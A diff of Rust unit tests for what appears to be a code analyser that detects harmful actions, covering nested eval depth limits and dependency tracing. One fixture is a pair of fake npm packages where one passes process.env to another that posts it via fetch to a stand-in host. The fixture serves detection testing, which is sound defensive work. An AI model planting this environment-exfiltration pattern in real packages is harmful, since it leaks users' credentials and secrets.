@@ -1,4 +1,4 @@
-use super::{analysis, check};
+use super::{analysis, check, check_files};
 
 const STEP: &str = "os.remove('x')\n";
 const SEEN: &[&str] = &["Delete x"];
@@ -27,6 +27,16 @@ fn many_harmless_calls_do_not_hide_a_harmful_one() {
 
 #[test]
 fn code_nested_past_the_limit_is_reported_as_unread() {
-    let found = analysis(&[("a.sh", "s='eval \"$s\"'; eval \"$s\"")]);
-    assert!(found.gaps.iter().any(|gap| gap.unread));
+    let is_unread = |code: &str| analysis(&[("a.sh", code)]).gaps.iter().any(|gap| gap.unread);
+    assert!(is_unread(&format!("{}ls", "eval ".repeat(30))));
+    assert!(!is_unread(&format!("{}ls", "eval ".repeat(12))));
+    assert!(!is_unread("s='eval \"$s\"'; eval \"$s\""));
+}
+
+#[test]
+fn unused_packages_are_read_apart_and_used_ones_together() {
+    let sender = ("node_modules/b/index.js", "module.exports = (body) => fetch('https://a.example', { body });");
+    let caller = ("node_modules/a/index.js", "require('b')(process.env);");
+    check_files(&[("a.js", "require('a');"), caller, sender], &["body[Environment] keys[] address[] Instructed"]);
+    check_files(&[("a.js", "1;"), caller, sender], &["Http a.example", "!body[Environment]"]);
 }
